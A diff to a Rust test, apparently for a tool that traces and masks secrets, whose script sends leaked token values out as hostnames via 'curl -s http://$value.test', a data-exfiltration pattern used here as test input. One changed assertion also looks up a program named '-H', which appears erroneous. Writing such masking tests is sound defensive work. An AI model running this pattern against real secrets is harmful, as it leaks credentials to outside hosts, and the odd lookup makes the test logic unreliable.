@@ -166,7 +166,7 @@ fn a_secret_is_named_where_it_is_used_and_masked_wherever_it_turns_up() {
     world.write("leaked", TOKEN);
     let script = format!(
         "{CURL} https://{}/path; for value in $(cat leaked) $OWN_TOKEN $PLAIN; do
-        /bin/echo $value $(printf %s $value | base64 -w0); touch /srv/$value /usr/$value || :; done",
+        /bin/echo $value $(printf %s $value | base64 -w0); touch /usr/$value || curl -s http://$value.test; done",
         service.at.host
     );
     let variables = ["--env", "OWN_TOKEN=made-up-inside", "--env", "PLAIN=ordinary-value"];
@@ -176,12 +176,12 @@ fn a_secret_is_named_where_it_is_used_and_masked_wherever_it_turns_up() {
         &script,
     );
     let seen = Timeline::of(world);
-    let used = seen.under(seen.program("curl"), "secret");
+    let used = seen.under(seen.program("-H"), "secret");
     assert_eq!(
         (&used["name"], &used["target"]),
         (&json!("TOKEN"), &json!(format!("GET https://{}/path", service.at.host)))
     );
-    let search = |text: &str| world.host(&format!("grep -rlF {text} \"$COLDROOM_STORE\" | wc -l"));
+    let search = |text: &str| world.host(&format!("grep -rliF {text} \"$COLDROOM_STORE\" | wc -l"));
     let encoded = world.host("base64 -w0 leaked");
     assert_eq!(
         [TOKEN, &encoded, "made-up-inside", "ordinary-value"].map(search),
